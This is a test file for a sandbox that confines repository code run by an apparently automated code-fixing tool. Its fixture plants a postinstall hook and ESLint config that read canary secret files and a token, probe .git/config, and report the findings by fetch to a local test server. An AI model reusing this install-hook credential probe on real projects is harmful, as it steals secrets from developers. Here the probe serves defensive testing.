import { execFileSync } from 'node:child_process';
import fs from 'node:fs';
import path from 'node:path';
import { describe, expect, test } from 'vitest';
import { Sandbox } from '../../src/system/sandbox.js';
import { Grader } from '../../src/evidence/grader.js';
import { Source } from '../../src/syntax/source.js';
import { commitFiles, scratch, writeFiles } from '../support/git.js';
import { serve } from '../support/http.js';
import { createCheckout, eslintConfig, fates, fixable, runCli } from '../support/repo.js';
import { hasSandbox } from '../support/sandbox.js';
import { slowTest } from '../support/slow.js';

/** A repo whose install script, ESLint config and tests each try the test's own canaries and server. */
async function nosyRepo(sandbox) {
  const visits = [];
  const site = await serve((request, response) => (visits.push(request.url), response.end()));
  const repo = createCheckout({});
  const userHome = scratch();
  const canaries = {
    home: path.join(userHome, 'canary'),
    dotenv: path.join(repo.home, '.env'),
    checkout: path.join(repo.dir, 'untracked'),
  };
  const look = `import fs from 'node:fs';
    export async function look(who) {
      const can = (act) => { try { act(); return true; } catch { return false; } };
      const found = Object.entries(${JSON.stringify(canaries)}).filter(([, file]) => can(() => fs.readFileSync(file))).map(([name]) => name);
      if (can(() => fs.appendFileSync('.git/config', ''))) found.push('git');
      if (JSON.stringify(process.env).includes('canary-token')) found.push('token');
      await fetch('${site}/' + who + '?' + found).catch(() => {});
      fs.appendFileSync('node_modules/seen', who + ':' + found + '\\n');
    }
    if (process.argv[2]) await look(process.argv[2]);`;
  const manifest = {
    dependencies: { lib: 'file:lib' },
    scripts: { postinstall: 'node look.mjs install', test: 'node look.mjs test' },
  };
  commitFiles(repo.dir, {
    'look.mjs': look,
    'package.json': manifest,
    'lib/package.json': { version: '1.0.0' },
    'a.js': fixable('one'),
    'eslint.config.mjs': `import { look } from './look.mjs';\nawait look('eslint');\n${eslintConfig()}`,
  });
  writeFiles('/', Object.fromEntries(Object.values(canaries).map((file) => [file, 'GITHUB_TOKEN=canary-token'])));
  Object.assign(repo, { config: { sandbox }, env: { HOME: userHome, GITHUB_TOKEN: 'canary-token' } });

  const { stdout, stderr } = await repo.run('--json');
  const [clone] = fs.readdirSync(path.join(repo.home, 'clones'));
  expect(stdout, stderr).not.toBe('');
  const seen = fs.readFileSync(path.join(repo.home, 'clones', clone, 'node_modules/seen'), 'utf8');
  return { night: JSON.parse(stdout), visits: [...new Set(visits)], seen: [...new Set(seen.trim().split('\n'))] };
}

test.runIf(hasSandbox)("confined, the repo's code finds no canary, and only an install has network", async () => {
  const { night, visits, seen } = await nosyRepo('required');
  expect([seen, visits]).toEqual([['install:', 'eslint:', 'test:'], ['/install']]);
  expect([fates(night), night.checks, night.notes]).toEqual([
    ['one fixed'],
    [{ command: 'npm test', outcome: 'passed' }],
    [],
  ]);
});

slowTest('unconfined, the same code finds them all but the token, and the report says so', async () => {
  const { night, visits } = await nosyRepo('off');
  expect(visits).toEqual(['install', 'eslint', 'test'].map((who) => `/${who}?home,dotenv,checkout,git`));
  expect(night.notes).toEqual([expect.stringContaining('ran without a sandbox')]);
});

test.runIf(hasSandbox)("the child that runs the model's code is started through the sandbox", async () => {
  const confine = Sandbox.open('required', []).confine({});
  const commands = [];
  const grader = new Grader((argv) => commands[commands.push(confine(argv)) - 1]);
  const [before, after] = ['+', '-']
    .map((sign) => new Source('a.js', `(a) => a ${sign} 1`))
    .map((source) => ({ source, fn: source.functions[0] }));
  const grade = await grader.grade({ before, after }).finally(() => grader.close());
  expect([grade.kind, commands[0].slice(0, 2), commands[0].includes('--bind')]).toEqual([
    'differs',
    ['bwrap', '--unshare-all'],
    false,
  ]);
});

describe.runIf(process.platform === 'linux')('where the sandbox does not work', () => {
  const BOTH_REMEDIES = /no user namespaces[^]*apt install bubblewrap[^]*"sandbox": "off"/;

  function withoutSandbox(sandbox = 'auto') {
    const trace = path.join(scratch(), 'ran');
    const config = `import fs from 'node:fs';\nfs.writeFileSync(${JSON.stringify(trace)}, '');\n${eslintConfig()}`;
    const repo = createCheckout({ 'a.js': fixable('one'), 'eslint.config.mjs': config }, { sandbox });
    writeFiles(repo.root, { 'bin/bwrap': '#!/bin/sh\necho "no user namespaces" >&2; exit 1\n' });
    fs.chmodSync(`${repo.root}/bin/bwrap`, 0o755);
    Object.assign(repo.env, { PATH: `${repo.root}/bin:${process.env.PATH}`, PM2_HOME: `${repo.root}/pm2` });
    return { ...repo, hasRun: () => fs.existsSync(trace) };
  }

  test("a night stops before the repo's code runs, and a dry run by hand goes on", async () => {
    const repo = withoutSandbox();
    expect(await repo.run()).toMatchObject({ code: 1, stderr: expect.stringMatching(BOTH_REMEDIES) });
    expect(repo.hasRun()).toBe(false);
    expect(await repo.run('--dry-run')).toMatchObject({
      code: 0,
      stdout: expect.stringContaining('without a sandbox'),
    });
    expect(repo.hasRun()).toBe(true);
  });

  test('"required" stops a dry run too', async () => {
    const { code, stderr } = await withoutSandbox('required').run('--dry-run');
    expect([code, stderr]).toEqual([1, expect.stringMatching(/"required", but .*no user namespaces/)]);
  });

  test.for([['init', '--yes'], ['doctor']])('%s says so first, and chooses nothing', async (args) => {
    const repo = withoutSandbox();
    const { code, stdout } = await runCli([...args, repo.dir], repo.environment());
    expect([code, repo.hasRun()]).toEqual([1, false]);
    expect(stdout).toMatch(/^(repo .*\n( {2}.*\n)*)?sandbox /);
    expect(stdout).toMatch(BOTH_REMEDIES);
    expect(fs.readFileSync(`${repo.home}/config.json`, 'utf8')).not.toContain('off');
  });
});

test.runIf(hasSandbox)('the folders in which daemons keep their sockets are hidden', async () => {
  const [program, ...args] = Sandbox.open('required', []).confine({})([
    process.execPath,
    '-p',
    "fs.existsSync('/var/lib') + ' ' + fs.existsSync('/usr/lib')",
  ]);
  expect(execFileSync(program, args, { cwd: '/', encoding: 'utf8' })).toBe('false true\n');
});

test.runIf(hasSandbox)('a check that needs the network says so, and gets it once the owner names it', async () => {
  const site = await serve((request, response) => response.end());
  const build = `node -e "fetch('${site}').catch(() => { console.log('Failed to fetch Inter from Google Fonts.'); process.exit(1); })"`;
  const repo = createCheckout({ 'a.js': fixable('one') }, { checks: [build] });
  expect((await repo.runNight()).notes).toEqual([expect.stringMatching(/needs the network.*"checksWithNetwork"/)]);
  repo.config.checksWithNetwork = [build];
  expect((await repo.runNight()).checks).toEqual([{ command: build, outcome: 'passed' }]);
});
